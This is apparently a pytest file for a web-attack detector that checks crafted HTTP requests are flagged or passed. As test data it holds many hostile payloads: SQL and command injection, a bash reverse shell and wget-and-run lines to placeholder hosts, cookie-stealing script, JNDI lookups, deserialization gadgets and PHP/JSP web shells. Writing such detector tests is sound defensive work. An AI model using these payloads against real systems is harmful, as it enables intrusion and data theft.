"""Web attacks in decoded requests, and ordinary requests that look like them. The attacks are telltale text only."""

import base64
import gzip
import json
import sys
from itertools import cycle
from random import Random
from urllib.parse import quote, quote_plus

import pytest
from hypothesis import given
from hypothesis import strategies as st

from training.figures import web_values
from training.traffic.values import attack_value, awkward_value
from zeekml.features.extract import extract
from zeekml.features.injection import KINDS, PHRASES, PLACES, Injection, code, injection_in, shell
from zeekml.features.injection.rules import verbose
from zeekml.sensors.builtin.tracker import batches
from zeekml.sensors.capture.files import Capture

SQL = "1' or 1=1-- -"
BROWSER = ("User-Agent: Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101", "Accept-Language: en")
JAVA_CLASS = b"\xca\xfe\xba\xbe\0\0\0\x34" + bytes(range(200))
CIPHERTEXT = base64.b64encode(Random(0).randbytes(1600))


def get(target, *headers):
    return "\r\n".join([f"GET {target} HTTP/1.1", "Host: a.example", *headers, "", ""]).encode("latin-1")


def post(body, *headers, line="POST /a.php"):
    body = body if isinstance(body, bytes) else body.encode()
    head = [f"{line} HTTP/1.1", "Host: a.example", f"Content-Length: {len(body)}", *headers, "", ""]
    return "\r\n".join(head).encode() + body


def query(value, name="x"):
    return get(f"/a?{name}={quote_plus(value)}")


def part(content, disposition='name="a"'):
    return post(f"--b\r\nContent-Disposition: form-data; {disposition}\r\n\r\n{content}\r\n--b--\r\n")


def upload(name, content):
    return part(content, f'name="f"; filename="{name}"')


def in_base64(data):
    return base64.b64encode(data if isinstance(data, bytes) else data.encode()).decode()


def masked(data):
    return bytes(byte ^ key for byte, key in zip(data, cycle(b"0f1e2d3c4b5a6978")))


def flagged(request):
    found = injection_in(request)
    return found.kind if found.score >= 0.5 else None


VALUES = {
    "sql": [
        "' or '1'='1", "admin'--", "admin' #", "1 or 1=1", '" or ""="', "') or ('a'='a", "'or'1'='1", "1'||'1'='1",
        "' or true--", "x' or name like '%", "1' order by 3--+", "1 order by 3#", "1' group by a having 1=1--",
        "-1 union select 1,2,3", "' union select name, word from members#", "' UNION SELECT word FROM members",
        "1/**/uNiOn/**/aLl/**/sElEcT/**/1,2", "1 /*!50000union*/ /*!select*/ 1,2", "0'union(select(1),(2))#",
        "1 union select table_name from information_schema.tables", "1' and sleep(5) and 'a'='a",
        "0'XOR(if(now()=sysdate(),sleep(5),0))XOR'Z", "(select(0)from(select(sleep(5)))v)", "1;waitfor delay '0:0:5'--",
        "1'; drop table made_up;--", "a'; insert into made_up values (1,'b')--", "1; exec master..xp_cmdshell 'x'",
        "1 and ascii(substr((select database()),1,1))>64", "1' and length(database())=8 and '1'='1",
        "1' and substring(@@version,1,1)='5", "1' and (select 'a' from members limit 1)='a",
        "1' and extractvalue(1,concat(0x7e,user()))#", "1' limit 1 into outfile '/made/up'-- -", "1\nor\n1=1",
        "1' and exists(select * from members)--", "1 and 1=convert(int,@@version)", "a@b.example' or 2>1#",
    ],
    "command": [
        ";id", "| whoami", "192.0.2.1; ls -la", "192.0.2.1 && cat /etc/passwd", "192.0.2.1&whoami", "1\nuname -a",
        "$(id)", "`id`", "a;sleep 5;", "x || ping -c 5 a.invalid", "';wget http://a.invalid/x;'", "1|ls", "1;ls /",
        "a;cat${IFS}/made/up", "1 & dir c:\\", "1;w''hoami", "1|who^ami", "$(nslookup b.a.invalid)", "1; cat flag.txt",
        "cd /tmp; rm -rf made-up; wget http://192.0.2.1/x; sh x", "bash -c 'bash -i >& /dev/tcp/192.0.2.1/9 0>&1'",
        "192.0.2.1 -c 1; /bin/true", "1 && net user", "1|powershell -enc AAAA", "cat /etc/passwd",
    ],
    "traversal": [
        "../../../etc/passwd", "..\\..\\..\\windows\\win.ini", "....//....//....//made/up", "/etc/passwd",
        "..%2f..%2f..%2fmade/up", "%252e%252e%252f%252e%252e%252fetc/hosts", "..%c0%af..%c0%af..%c0%afmade",
        "%u002e%u002e/%u002e%u002e/%u002e%u002e/made", "../../wp-config.php", "file:///etc/passwd", "../secret\0.png",
        "/var/www/../../etc/shadow", "c:\\boot.ini", "/proc/self/environ", "WEB-INF/web.xml",
    ],
    "script": [
        "<script>alert(1)</script>", '"><img src=x onerror=a()>', "<svg/onload=alert`1`>", "' onfocus='a()",
        "';alert(1)//",
        '"-prompt(1)-"', "javascript:alert(1)", "java\tscript:alert(1)", "<a href='&#106;avascript:a(1)'>",
        "&lt;script&gt;alert(1)&lt;/script&gt;", "\\u003cscript\\u003ealert(1)",
        "<script src=//a.invalid/x.js></script>",
        "</title><script>a()</script>", "Nice post, thank you! <script>new Image().src='//a.invalid/'+document.cookie",
    ],
    "lookup": [
        "${jndi:ldap://a.invalid/x}", "${${lower:j}${upper:n}di:rmi://a.invalid}", "${j${env:no:-n}${::-d}i:dns://a",
        "${${date:'j'}ndi:ldap://a.invalid}",
    ],
    "code": [
        "<?php phpinfo(); ?>", "system('id');", "';phpinfo();//", "${@print(md5(1))}", "php://input", "{{7*7}}",
        "${7*7}", "php://filter/convert.base64-encode/resource=a", "{{config.__class__.__init__.__globals__['os']}}",
        "%{(#a=@java.lang.Math@abs(1))}", "T(java.lang.Runtime).getRuntime()", "require('child_process').exec('x')",
        "${script:javascript:1}", "__import__('os').system('x')",
    ],
    "query": ["*)(uid=*))(|(uid=*", "';return true;var a='", "' || this.word.match(/a/)//"],
    "splitting": ["a\r\nSet-Cookie: b=c"],
    "webshell": ["@eval(base64_decode($_POST[z0]));", '@ini_set("display_errors", "0");@set_time_limit(0);'],
}  # fmt: skip


@pytest.mark.parametrize(("kind", "value"), [(kind, value) for kind in VALUES for value in VALUES[kind]])
def test_an_attack_in_a_parameter_is_named(kind, value):
    assert flagged(query(value)) == kind


CHUNKED = b"POST / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n6\r\na=1'+o\r\n7;x\r\nr+1=1--\r\n0\r\n\r\n"
PLACED = {
    "segment": ("path", get(f"/items/{quote(SQL)}/view")),
    "query": ("parameter", query(SQL)),
    "unescaped query": ("parameter", get(f"/a?x={SQL}")),
    "encoded twice": ("parameter", query(quote(SQL))),
    "name": ("parameter", get(f"/a?{quote(SQL)}=1")),
    "base64": ("parameter", query(in_base64(SQL))),
    "hexadecimal": ("parameter", query(SQL.encode().hex())),
    "JSON in a parameter": ("parameter", query(json.dumps({"a": SQL}))),
    "header": ("header", get("/", f"X-Forwarded-For: {SQL}")),
    "cookie": ("header", get("/", f"Cookie: a=1; b={quote(SQL)}; c=2")),
    "referer": ("header", get("/", f"Referer: http://a.example/?x={quote(SQL)}")),
    "user name": ("header", get("/", f"Authorization: Basic {in_base64(SQL + ':x')}")),
    "form": ("body", post(f"a=1&b={quote_plus(SQL)}")),
    "JSON": ("body", post('{"a": [{"b": "1\\u0027 or 1=1--"}]}')),
    "XML": ("body", post("<a><b>1&apos; or 1=1--</b></a>")),
    "multipart": ("body", part(SQL)),
    "chunks": ("body", CHUNKED),
    "gzip": ("body", post(gzip.compress(f"a={quote(SQL)}".encode()))),
    "cut body": ("body", post(f"a={quote(SQL)}&b={'c' * 5000}")[:4096]),
    "cut head": ("parameter", query(SQL)[:-25]),
    "bare line feeds": ("body", post(f"a={quote(SQL)}").replace(b"\r\n", b"\n")),
    "third request": ("parameter", get("/") + post("a=1") + query(SQL)),
    "after a stray line break": ("parameter", post("a=1") + b"\r\n" + query(SQL)),
}


@pytest.mark.parametrize("name", PLACED)
def test_an_attack_is_found_wherever_it_stands(name):
    place, request = PLACED[name]
    found = injection_in(request)
    assert (found.score >= 0.5, found.kind, found.place) == (True, "sql", place)


ATTACKS = [
    ("traversal", get("/cgi-bin/.%2e/.%2e/.%2e/bin/sh")),
    ("traversal", get("/static/..%5c..%5c..%5cmade/up")),
    ("traversal", get("/app/..;/manager/html")),
    ("traversal", upload("../../../made/up.txt", "a")),
    ("command", get("/a.jsp?cmd=ls")),
    ("command", get("/a.php?w=whoami")),
    ("command", get("/a.php?c=cat+notes.txt")),
    ("command", post("cmd=ipconfig")),
    ("command", post('{"command": "id"}')),
    ("command", get("/shell?cd+/tmp;rm+-rf+x;wget+192.0.2.1/x;sh+x")),
    ("command", get("/scripts/system32/cmd.exe?/c+dir")),
    ("command", get("/cgi-bin/;cd${IFS}/tmp")),
    ("command", get("/", "User-Agent: () { :;}; echo")),
    ("command", get("/", "Cookie: () { :;}; echo")),
    ("command", post("<a><NewURL>$(/bin/busybox wget -g 192.0.2.1)</NewURL></a>")),
    ("command", get("/", 'SOAPAction: "http://a.example/Get/`cd /tmp && ls`"')),
    ("lookup", get("/", "X-Api-Version: ${jndi:ldap://a.invalid}")),
    ("lookup", get("/", f"Authorization: Basic {in_base64('${jndi:ldap://a.invalid}:x')}")),
    ("lookup", get("/$%7Bjndi:ldap://a.invalid/x%7D")),
    ("lookup", b"${jndi:ldap://a.invalid} / HTTP/1.1\r\n\r\n"),
    ("code", get("/", "Content-Type: %{(#_='multipart/form-data').(#_memberAccess=#a)}")),
    ("code", get("/%24%7B%28%23a%3D%40java.lang.Math%40abs%281%29%29%7D/")),
    ("code", get("/a.php?-d+allow_url_include%3d1")),
    ("code", get("/a.php?s=/a/\\think\\app/invokefunction")),
    ("code", post("class.module.classLoader.made.up=1")),
    ("code", post("<?php echo md5('a'); ?>")),
    ("query", post('{"user": "a", "password": {"$ne": null}}')),
    ("query", post("user=a&password[$ne]=1")),
    ("entity", post('<?xml version="1.0"?><!DOCTYPE a [<!ENTITY b SYSTEM "file:///made/up">]><a>&b;</a>')),
    ("gadget", post('<a><java><void class="java.lang.ProcessBuilder"/></java></a>')),
    ("gadget", post('{"a": {"@type": "com.sun.rowset.JdbcRowSetImpl"}}')),
    ("gadget", post(b"\xac\xed\0\5sr\0\x20made.up.InvokerTransformer")),
    ("gadget", get("/", "Cookie: a=" + in_base64(b"\xac\xed\0\5sr\0\x20made.up.InvokerTransformer"))),
    ("webshell", upload("a.php", "GIF89a<?php @eval($_POST['a']")),
    ("webshell", upload("a.jpg", '<% eval request("a")')),
    ("webshell", upload("a.jsp", '<% a = request.getParameter("a"); Runtime.getRuntime()')),
    ("webshell", upload("a.php.jpg", "<?php echo 1;")),
    ("webshell", post("<?php $a = $_GET['a']; $b = 1;" + " " * 200 + "system($a", line="PUT /a.php")),
    ("webshell", post(json.dumps({"a": in_base64(JAVA_CLASS)}))),
    ("webshell", post(masked(JAVA_CLASS))),
    ("webshell", post(in_base64(masked(b"assert|eval(base64_decode('" + bytes(200))))),
    ("webshell", post(CIPHERTEXT, *BROWSER)),
    ("webshell", get("/a.jsp?cmd=connect&target=192.0.2.1&port=22")),
    ("scanner", get("/", "User-Agent: sqlmap/1.8#stable")),
    ("scanner", get("/", "User-Agent: Mozilla/5.00 (Nikto/2.1.6)")),
    ("scanner", get("/", "User-Agent: gobuster/3.6")),
]


@pytest.mark.parametrize(("kind", "request_"), ATTACKS, ids=range(len(ATTACKS)))
def test_other_attacks_are_named(kind, request_):
    assert flagged(request_) == kind


ORDINARY = [
    b"PRIVMSG #a :try\r\nPRIVMSG #a :1' or 1=1--\r\n",
    get("/api/whoami"),
    get("/api?action=whoami"),
    get("/a?cmd=list&sort=id&fields=name|id"),
    get("/../images/logo.png"),
    get("/team/shop/src/main/webapp/WEB-INF/web.xml"),
    get("/ad;sz=300x250;id=4;dir=ltr?ord=1"),
    get("/a?x=1;identity=2")[: len("GET /a?x=1;id")],
    get("/wiki/Sleep_(1963_film)"),
    get("/", "User-Agent: Mozilla/5.0 (Linux; U; Android 4.4; id; cat S60) curl/8.1"),
    get("/", "Cookie: a=1; id; b=(direct)|c=(none)"),
    query("SELECT name FROM information_schema.tables WHERE a = 'b' AND 1=1", "query"),
    query("<script src=https://cdn.example/widget.js></script>", "content"),
    post(json.dumps({"Cmd": ["ls", "-l"], "script": "#!/bin/sh\ncurl https://a.example/x"})),
    post(json.dumps({"cmd": "python -m app", "sql": "select * from sysobjects"})),
    post("<html><body onload='go()'><script>if (!a) alert('no')</script>" + "<p>text</p>" * 50, line="PUT /a.html"),
    post('<?xml version="1.0"?><!DOCTYPE a SYSTEM "a.dtd"><a b="../c">it&apos;s 1 or 2</a>'),
    post(JAVA_CLASS, line="PUT /A.class"),
    post(b"\xac\xed\0\5sr\0\x11java.util.HashMap"),
    post(CIPHERTEXT, *BROWSER, "Origin: http://a.example"),
    post(CIPHERTEXT, "User-Agent: updater/1.0"),
    upload("index.php", "<?php echo $title; ?>"),
    upload("install.sh", "cd /tmp; wget http://a.example/x; sh x"),
]


@pytest.mark.parametrize("request_", ORDINARY, ids=range(len(ORDINARY)))
def test_an_ordinary_request_passes(request_):
    assert not flagged(request_)


def test_a_whole_command_is_an_attack_only_under_a_name_that_a_web_shell_would_have():
    scores = {name: injection_in(f"GET /?{name}=ls+-la HTTP/1.1\r\n\r\n".encode()).score for name in ("c", "id", "q")}
    assert scores["c"] >= 0.5 > max(scores["id"], scores["q"])


def test_awkward_values_pass():
    values = web_values.awkward_values()
    assert not [value.text for value in values if value.half == web_values.STUDIED and flagged(query(value.text, "q"))]
    assert sum(bool(flagged(query(value.text, "q"))) for value in values) <= len(values) / 100


RULES = [rule for table in (code.ANYWHERE, code.IN_A_VALUE, shell.RULES) for rule in table.rules]


@pytest.mark.parametrize("rule", RULES, ids=lambda rule: repr(rule.example))
def test_a_rules_example_gets_past_the_prefilter_and_the_clues(rule):
    assert rule.pattern.search(rule.example)
    assert injection_in(get("/a?x=" + quote(rule.example, encoding="latin-1"))).score >= rule.finding.score


def test_generated_values_are_told_apart():
    rng = Random(0)
    assert sum(bool(flagged(query(attack_value(rng)))) for _ in range(1000)) >= 990
    assert not any(flagged(query(awkward_value(rng))) for _ in range(1000))


def test_a_capture_has_each_value_on_a_connection_of_its_own(tmp_path):
    values = ["O'Brien", SQL, ";id", "rock & roll"]
    kinds = {}
    for features in map(extract, batches(Capture(web_values.captures(values, tmp_path / "x.pcap")))):
        for report, (stream,) in zip(features.sessions.report, features.openings[0].said, strict=True):
            kinds[web_values.index_of(features.hosts[2 * report])] = flagged(stream)
    assert kinds == {0: None, 1: "sql", 2: "command", 3: None}


def test_values_of_one_template_share_a_skeleton():
    assert web_values.skeleton("1') and sleep(5) and ('abcd'='abcd") == web_values.skeleton('-7" and sleep(9)#')


SAMPLES = [request for _, request in (*PLACED.values(), *ATTACKS)] + ORDINARY
PIECES = b"% %u %c0 \\ \\u \\ud800 &# &#x ; ' \" ${ } < > /* = & + -- \0 \xff \r\n".split(b" ")


@given(st.sampled_from(SAMPLES), st.lists(st.tuples(st.integers(0), st.sampled_from(PIECES) | st.binary(max_size=9))))
def test_any_bytes_give_a_result(request, insertions):
    for at, piece in insertions:
        at %= len(request) + 1
        request = request[:at] + piece + request[at:]
    found = injection_in(request)
    assert found == Injection(0, "", "") or (0 < found.score <= 1 and found.kind in KINDS and found.place in PLACES)


def test_a_request_may_be_cut_anywhere_without_becoming_an_attack():
    for request in ORDINARY:
        assert not [end for end in range(len(request)) if flagged(request[:end])], request


def test_each_kind_has_its_words():
    assert set(PHRASES) == set(KINDS) == {*VALUES, *(kind for kind, _ in ATTACKS)}


def test_every_pattern_compiles_although_it_waits_for_its_first_use():
    modules = [module for name, module in sys.modules.items() if name.startswith("zeekml.features.injection.")]
    waiting = [value for module in modules for value in vars(module).values() if type(value) is type(verbose(""))]
    assert len(waiting) > 50
    assert all(isinstance(each.groups, int) for each in waiting)
